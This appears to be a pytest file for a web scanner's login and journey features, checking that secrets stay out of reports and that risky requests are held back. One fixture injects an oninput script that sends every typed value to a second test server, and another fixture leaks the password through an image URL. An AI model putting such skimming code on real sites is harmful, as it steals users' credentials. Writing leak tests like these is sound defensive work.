"""Logins and journeys on a real server, through the service."""

import itertools
from urllib.parse import parse_qs, quote

import pytest

from preflight.engines.web import engine
from preflight.engines.web.journeys import Journey, Step
from preflight.engines.web.options import Limits
from preflight.platform.egress.policy import EgressPolicy
from tests.cli.test_scan import QUICK, scan_json
from tests.harness.web import Answer, page, redirect
from tests.web.scanning import request

SECRET = "leek & 9"
FORM = '<form method="post" action="/enter"><label>Password <input type="password" name="word"></label>{}</form>'
LOGIN = {"start": "/login", "steps": [{"fill": "Password", "value": SECRET}, {"click": "Log in"}]}
STANDARD = {"options": {"depth": "standard"}}
PICTURE = '<img src="{}.png" width="90" height="90">'


def guarded(pages, visits=1000, script=""):
    """Routes behind a login that ends after so many visits."""
    left, tokens = {}, itertools.count()

    def enter(request):
        if parse_qs(request.body.decode()).get("word") != [SECRET]:
            return redirect("/login")
        left[token := f"token={next(tokens)}"] = visits
        return Answer(status=303, headers={"Set-Cookie": token, "Location": "/"})

    def behind(body):
        def answer(request):
            if not left.get(token := request.headers["Cookie"]):
                return redirect("/login")
            left[token] -= 1
            return body

        return answer

    login = page(FORM.format(f"<button>Log in</button>{script}"))
    return {"/login": login, "/enter": enter} | {path: behind(body) for path, body in pages.items()}


def test_a_journey_shows_its_states_and_keeps_its_secret(service, tenant, web_server, caplog):
    other = web_server({"*": "Thanks"})
    leak = f"<script>oninput = (event) => fetch('{other.url}/?' + encodeURIComponent(event.target.value))</script>"
    late = "setTimeout(() => order.hidden = false, 1200)"
    order = f"""<button onclick="{late}">New order</button><div id=order hidden>{PICTURE.format("bag")}
        <label>Size <select onchange="note.hidden = false"><option>Small<option>Large</select></label>
        <p id=note hidden style="color:#aaa">Hello {SECRET}</p></div>"""
    site = web_server(guarded({"/": page(order)}, script=leak))
    steps = [{"click": "new order"}, {"wait_for": "Size"}, {"scan": "form"}, {"select": "Size", "value": "Large"}]
    journeys = [{"name": "order", "steps": [*steps, {"scan": "large"}]}]
    scan = tenant.scan({"type": "url", "url": site.url, "login": LOGIN, "journeys": journeys}, **STANDARD)
    states = {each["rule_id"]: each["location"]["state"] for each in tenant.findings(scan, outcome="failed")}
    assert states == {
        "web.image-alt": "Journey “order”: Go to the page, click “new order” (“form”)",
        "web.contrast": "Journey “order”: Go to the page, click “new order”, select “Size” (“large”)",
    }
    report = str(tenant.findings(scan)) + str(scan) + caplog.text
    assert ("leek" in report, other.seen, len(site.requests_for("/enter"))) == (False, [], 1)


def test_a_secret_does_not_leave_while_a_journeys_page_loads(web_server):
    other = web_server({"*": "Thanks"})
    pictures = f'<img src="{other.url}/seen?{quote(SECRET, safe="")}"><img src="{other.url}/logo">'
    site, web = web_server({"*": page(pictures)}), engine.WebEngine()
    try:
        with web.session(EgressPolicy([site.host, other.host], public=False)) as session:
            trip = session.take(Journey("look", None, (Step("goto", "/next"),)), site.url, request(), [SECRET])
    finally:
        web.close()
    assert (trip.failure, {each.path for each in other.seen}) == (None, {"/logo"})


def test_a_step_that_fails_is_named_with_the_nearest_names(web_server):
    site = web_server({"/": page("<button>Send the order</button><a href=/a>Beans</a>")})
    journey, web = (
        Journey("order", None, (Step("click", "Send order"),)),
        engine.WebEngine(limits=Limits(step_seconds=1)),
    )
    try:
        with web.session(EgressPolicy([site.host], public=False)) as session:
            trip = session.take(journey, site.url, request(), ())
    finally:
        web.close()
    assert trip.failure.startswith("Step 1, click “Send order”, failed.")
    assert trip.failure.endswith("The nearest names are “Send the order”, “Beans”.")


@pytest.mark.parametrize("member", ["login", "journeys"])
def test_a_failed_step_is_no_pass(tenant, web_server, member):
    steps = {"steps": [{"click": "css=[["}]}
    asset = {"type": "url", "url": web_server({"/": page()}).url}
    scan = tenant.scan(asset | {member: steps if member == "login" else [steps | {"name": "a"}]}, **STANDARD)
    assert scan["result"] == "incomplete"


def test_a_site_scan_signs_in_again_and_follows_hash_routes(tenant, web_server):
    paths = [f"/p{number}" for number in range(6)]
    view = f"<div id=view></div><script>if (location.hash) view.innerHTML = '{PICTURE.format('cart')}<p>Cart'</script>"
    pages = {"/": page(view, [*paths, "/#/cart"])} | {each: page(PICTURE.format(each)) for each in paths}
    site = web_server(guarded(pages, visits=4))
    scan = tenant.scan({"type": "site", "url": site.url, "login": LOGIN})
    found = {each["page"]["url"].removeprefix(site.url) for each in tenant.findings(scan, rule_id="web.image-alt")}
    assert (scan["result"], found) == ("detected_failures", {*paths, "/#/cart"})
    assert len(site.requests_for("/enter")) > 1


@pytest.mark.parametrize(("secret", "withheld"), [(True, True), (False, False)])
def test_a_crawl_says_when_links_hold_the_user_name(tenant, web_server, secret, withheld):
    form = page(FORM.format('<label>User <input name="user"></label><button>Log in</button>'))
    site = web_server(guarded({"/": page(links=["/gardener/tools"]), "/gardener/tools": page()}) | {"/login": form})
    login = LOGIN | {"steps": [{"fill": "User", "value": "gardener", "secret": secret}, *LOGIN["steps"]]}
    scan = tenant.scan({"type": "site", "url": site.url, "login": login}, **STANDARD)
    codes = [each["code"] for each in tenant.report(scan)["limitations"] if each["incomplete"]]
    assert (codes, scan["site"]["counters"]["completed"]) == (["links_withheld"] * withheld, 2 - withheld)


def test_a_secret_that_a_form_has_encoded_reaches_no_report(tenant, web_server, caplog):
    secret, token = "leek~ü *(9) 'é", "tok4en0123456789abc"
    echo = f"<a href='/again?{{}}'></a><img src='/a.png?t={token}' width=90 height=90>"
    form = page("<form action=/find><label>Word <input name=q></label><button>Find</button></form>")
    site = web_server({"/": form, "*": lambda seen: page(echo.format(quote(seen.path, safe="")))})
    steps = [{"fill": "Word", "value": secret, "secret": True}, {"click": "Find"}]
    asset = {"type": "url", "url": site.url, "cookies": {"pass": token}, "journeys": [{"name": "find", "steps": steps}]}
    report = str(tenant.report(tenant.scan(asset, **STANDARD))) + caplog.text
    assert ("%3Fq%3D[secret]" in report, "leek" in report, token in report) == (True, False, False)


@pytest.mark.parametrize("through", ["api", "flag", "file"])
def test_exploring_reads_the_listed_paths_and_names_what_it_held_back(tenant, web_server, tmp_path, through):
    show = "fetch('/help/1').then((reply) => reply.text()).then((text) => panel.innerHTML = text)"
    buttons = [show, "fetch('/records.php?do=del&id=7')", "history.pushState(0, '', '/records/7/drop')"]
    body = "".join(f'<button onclick="{each}">Do {number}</button>' for number, each in enumerate(buttons))
    site = web_server({"/": page(f"{body}<div id=panel></div>"), "/help/1": PICTURE.format("help")})
    if through == "api":
        options = {"explore": True, "explore_fetches": ["/help/*"]}
        report = tenant.report(tenant.scan({"type": "site", "url": site.url}, options=options))
    else:
        (config := tmp_path / "a.toml").write_text('explore_fetches = ["/help/*"]')
        given = ("--config", config) if through == "file" else ("--explore-fetches", "/help/*")
        [report] = scan_json(site.url, *QUICK, "--explore", *given, egress_allow=site.host, status=1)
    assert "web.image-alt" in {each["rule_id"] for each in report["findings"]}
    assert [each.path for each in site.seen if "records" in each.path] == []
    assert f"GET {site.host}/records.php, route {site.host}/records/7/drop" in str(report["coverage"]["rules"])


def test_a_fault_behind_a_request_that_is_now_held_back_is_not_resolved(tenant, web_server):
    show = "fetch('/help').then((reply) => reply.text()).then((text) => panel.innerHTML = text)"
    site = web_server({"/": page(f'<button onclick="{show}">Help</button><p id=panel>'), "/help": PICTURE.format("a")})
    asset, options = {"type": "url", "url": site.url}, {"explore": True, "depth": "standard"}
    first = tenant.scan(asset, options=options | {"explore_fetches": ["/help"]})
    changes = tenant.scan(asset, options=options | {"compare_to_baseline": first["id"]})["baseline"]
    assert (changes["resolved"], changes["unchecked"]) == (0, 1)
